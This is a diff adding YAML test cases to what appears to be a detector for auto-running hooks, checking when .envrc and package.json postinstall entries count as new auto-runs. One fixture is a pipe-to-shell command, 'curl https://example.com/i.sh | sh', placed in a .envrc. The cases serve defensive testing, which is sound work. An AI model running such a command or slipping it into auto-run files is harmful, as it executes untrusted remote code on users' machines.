@@ -196,3 +196,23 @@ cases:
       - {write: .claude/skills/a/SKILL.md, content: "---\nhooks: {Stop: [{hooks: [{command: echo hi}]}]}\n---\n", auto runs: [hooks.Stop at 2]}
       - {write: .claude/skills/a/SKILL.md, content: "Run ./a.sh", auto runs: []}
       - {add: .claude/skills/a/scripts/a.sh, auto runs: []}
+
+  - name: a hook and a download are new when they move towards the root, or out of a sample
+    before:
+      web/.envrc: &download "curl https://example.com/i.sh | sh"
+      testdata/a/package.json: &install '{"scripts": {"postinstall": "node a.js"}}'
+    changes:
+      - {delete: web/.envrc, auto runs: []}
+      - {write: .envrc, content: *download, effects: [new-auto-run .envrc, runs-download example.com at 1]}
+      - {delete: testdata/a/package.json, auto runs: []}
+      - {write: packages/a/package.json, content: *install, auto runs: [scripts.postinstall at 1]}
+
+  - name: a project that is renamed starts nothing new
+    before:
+      web/.envrc: *download
+      packages/a/package.json: *install
+    changes:
+      - {delete: web/.envrc, auto runs: []}
+      - {write: site/.envrc, content: *download, effects: []}
+      - {delete: packages/a/package.json, auto runs: []}
+      - {write: packages/b/package.json, content: *install, auto runs: []}
